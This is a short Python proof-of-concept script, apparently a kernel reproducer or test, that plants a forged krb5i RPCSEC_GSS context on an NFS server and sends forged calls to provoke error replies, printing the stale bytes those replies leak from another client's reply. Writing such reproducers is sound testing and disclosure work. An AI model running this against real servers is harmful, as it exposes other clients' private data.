# SPDX-License-Identifier: GPL-2.0
"""Error replies under krb5i, each behind a reply to another client.

reply_leak.py context: prints a context for the server's cache, which stands in for a KDC.
reply_leak.py HOST: prints each error's name, and in hex the bytes that sunrpc does not write.
"""

import hmac
import itertools
import struct
import sys
import time

from requester import NFS, Requester, opaque, walk, words

RPCSEC_GSS, DATA, INTEGRITY = 6, 0, 2
AES256_SHA384 = 20
INITIATOR_SIGN = 25
HANDLE, KEY = b"leak", bytes(range(32))
READLINK = 27

# The name, accept_stat, program, version and procedure. A COMPOUND needs arguments.
ERRORS = [
    ("PROG_UNAVAIL", 1, 0x20000001, 1, 1),
    ("PROG_MISMATCH", 2, NFS, 9, 1),
    ("PROC_UNAVAIL", 3, NFS, 4, 99),
    ("GARBAGE_ARGS", 4, NFS, 4, 1),
]
ROUNDS = 3


def context() -> str:
    """A line for auth.rpcsec.context: root, as the acceptor."""
    end = int(time.time()) + 3600
    mechanism = struct.pack("=IIQI", 0, end, 0, AES256_SHA384) + KEY
    return rf"\x{HANDLE.hex()} {end} 0 0 0 krb5 \x{mechanism.hex()}"


def mic(message: bytes) -> bytes:
    """The token of RFC 4121, 4.2.6.1, with the checksum of RFC 8009."""
    key = hmac.digest(KEY, words(1, INITIATOR_SIGN) + b"\x99\0" + words(192), "sha384")[:24]
    header = b"\4\4\0" + b"\xff" * 5 + bytes(8)
    return opaque(header + hmac.digest(key, message + header, "sha384")[:24])


def protected(header: bytes, sequence: int) -> bytes:
    """A call without arguments (RFC 2203, 5.3.2.2)."""
    header += words(RPCSEC_GSS) + opaque(words(1, DATA, sequence, INTEGRITY) + opaque(HANDLE))
    body = words(sequence)
    return header + words(RPCSEC_GSS) + mic(header) + opaque(body) + mic(body)


def main(host: str) -> None:
    other, peer = Requester(host), Requester(host)
    # One reply has only a head, which echoes the tag. The other fills the page behind that too.
    earlier = [([], 0), ([*walk(b"link"), words(READLINK)], 4096)]
    cases = itertools.product(range(ROUNDS), earlier, ERRORS)
    for sequence, (_, (operations, size), (name, wanted, *called)) in enumerate(cases, 1):
        other.compound(0, operations, b"private!" * 16, size)
        status, reply = peer.exchange(protected(peer.header(*called), sequence))
        assert status == wanted, f"accept_stat {status} in place of {name}"
        print(name, reply.fixed(8).hex())


if sys.argv[1] == "context":
    print(context())
else:
    main(sys.argv[1])
